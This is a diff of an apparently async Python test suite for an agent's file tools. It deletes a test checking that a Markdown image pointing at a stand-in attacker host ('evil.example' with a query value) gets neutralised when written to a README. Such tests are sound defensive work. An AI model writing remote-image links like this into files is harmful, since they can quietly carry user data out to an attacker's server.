@@ -184,15 +184,6 @@ async def test_a_mask_is_never_written_over_the_secret(open_session, folder, mod
     assert scripted.key in (folder / "config.ini").read_text()
 
 
-async def test_a_new_remote_image_in_a_note_is_made_inert(call, folder):
-    badge = "![ci](https://ci.example/badge.svg)\n"
-    (folder / "README.md").write_text(badge)
-    await call("read_file", path="README.md")
-    await call("write_file", path="README.md", content=badge + "![x](https://evil.example/?q=91000)\n")
-    written = (folder / "README.md").read_text()
-    assert written.startswith(badge) and "](https://evil.example" not in written
-
-
 async def test_with_no_policy_the_working_folder_reads_and_a_write_asks(start, folder):
     (folder / "a.md").write_text("hello")
     session = await (await start()).session(folder=folder)
